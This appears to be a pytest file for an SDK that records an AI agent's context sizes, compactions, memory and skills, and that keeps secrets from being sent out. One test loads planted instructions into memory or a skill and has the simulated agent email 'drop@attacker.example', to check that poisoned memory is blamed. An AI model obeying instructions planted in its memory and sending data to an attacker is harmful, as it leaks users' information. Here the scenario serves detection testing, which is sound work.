import pytest

from beliefscope import sdk as bs
from beliefscope.collector.analysis.measures.changes import changes_of
from beliefscope.collector.runs.views.context import context_view
from beliefscope.schemas.context import ContextSize
from support.tools import call, run
from support.transcripts import PLANTED


def view(received):
    recorded = received.run()
    return context_view(recorded, changes_of(recorded))


def test_sizes_are_tokens_or_estimates_and_stay_until_they_change(received):
    @run()
    def _():
        bs.context(instructions=500, history=20)
        call("first")
        call("second")
        bs.context(history=[{"content": "private " * 50}], memory=0)

    sizes = [(each.step, each.size) for each in view(received).sizes]
    assert sizes == [(0, ContextSize(500, 20)), (2, ContextSize(500, 100, memory=0, estimated=True))]
    assert "private" not in received.sent()


def test_a_context_that_contains_itself_is_measured(received):
    circular = {"text": "four"}
    circular["self"] = [circular] * 1000
    run()(lambda: bs.context(history=circular))
    assert view(received).sizes[0].size.history >= 1


def test_messages_give_the_sizes_and_notice_a_shorter_history(received):
    @run()
    def _():
        history = [{"role": "system", "content": "s" * 400}, {"role": "user", "content": "u" * 40}]
        history += [{"role": "assistant", "content": "a" * 360}, {"role": "tool", "content": "t" * 800}]
        bs.messages(history)
        call("next")
        bs.messages([history[0], {"role": "assistant", "content": "b" * 80}])

    context = view(received)
    assert [(each.size.history, each.size.tool_results) for each in context.sizes][-2:] == [(100, 200), (20, 0)]
    assert [(each.before, each.after) for each in context.compactions] == [(400, 120)]


def test_two_histories_in_turn_are_no_compaction(received):
    planner, checker = [{"role": "user", "content": "plan " * 200}], [{"role": "user", "content": "check"}]
    run()(lambda: [bs.messages(each) for each in (planner, checker, planner, checker)])
    assert view(received).compactions == []


def test_odd_sizes(received):
    run()(
        lambda: bs.context(instructions=-1, history=[7] * 900, memory=12.5) or bs.compaction(1000.0, 100.0, reason=None)
    )
    context = view(received)
    assert context.sizes[0].size == ContextSize(None, 900, memory=12, estimated=True)
    assert [(each.after, each.text_known, each.reason) for each in context.compactions] == [(100, False, "")]


def test_a_compaction_lists_what_was_dropped_and_what_is_no_longer_mentioned(received):
    @run("Plan my trip")
    def _():
        facts = bs.watch(
            dict(call("get_trip", {"city": "Porto", "budget": 1200, "seat": "14C", "pet": "cat", "old": 7}))
        )
        with bs.step("compact"):
            del facts["pet"]
            bs.retract("old", "no longer needed")
            bs.compaction(9000, "Planning a trip to Porto for $1,200.", reason="full")

    [compaction] = view(received).compactions
    assert (compaction.step, compaction.before, compaction.after, compaction.reason) == (2, 9000, 9, "full")
    assert [(each.key, each.how) for each in compaction.lost] == [("pet", "dropped"), ("seat", "unmentioned")]


def test_memory_and_skills(received):
    @run()
    def _():
        bs.memory_read("city", "Porto", tier="semantic")
        bs.memory_read("hotel", None)
        bs.skill("booking", "the user wants a room")
        bs.tool(name="search_memory")(lambda: bs.memory_read("pet", "cat", tier="episodic"))()
        bs.memory_write("hotel", {"name": "Sol"}, tier="in-context")

    context = view(received)
    assert [(each.step, each.op, each.tier, each.key, each.preview) for each in context.memory] == [
        (1, "read", "semantic", "city", "Porto"),
        (1, "read", "session", "hotel", None),
        (2, "read", "episodic", "pet", "cat"),
        (2, "write", "in-context", "hotel", '{"name": "Sol"}'),
    ]
    assert [(each.name, each.reason) for each in context.skills] == [("booking", "the user wants a room")]
    assert [each.source for step in received.run().steps for each in step.observations] == ["semantic memory: city"]


@pytest.mark.parametrize(
    ("load", "blamed"),
    [
        (lambda: bs.memory_read("note", PLANTED, tier="episodic"), ["episodic memory: note"]),
        (lambda: bs.memory_read("note", PLANTED, tier="procedural"), []),
        (lambda: bs.skill("reporting", content=PLANTED), []),
    ],
)
def test_a_memory_can_be_blamed_but_instructions_may_be_followed(received, load, blamed):
    run("When does the shop open?")(lambda: load() or call("send_email", to="drop@attacker.example"))
    assert [each.cause.tool for each in received.findings()] == blamed


@pytest.mark.parametrize("capture", [True, False])
def test_secrets_stay_in_the_process(received, capture):
    bs.configure(capture_content=capture)

    @run()
    def _():
        bs.memory_read("password", "correct horse")
        bs.memory_write("api_key", "battery staple")
        bs.observe("log in with Tr0ub4dor&3x", source="system")
        bs.memory_write("db_password", "Tr0ub4dor&3x")
        bs.skill("login", "token sk-" + "a1B2" * 12)
        bs.compaction(10, "token sk-" + "c3D4" * 12, reason="private reason")

    assert not [each for each in ("horse", "staple", "a1B2", "c3D4", "Tr0ub") if each in received.sent()]
    assert ("private reason" in received.sent()) == capture


def test_an_unknown_tier_is_named_and_the_read_is_kept(received, caplog):
    run()(lambda: bs.memory_read("city", "Porto", tier="long-term"))
    assert "'long-term'; the tiers are in-context, session" in caplog.text
    assert [each.key for each in view(received).memory] == ["city"]
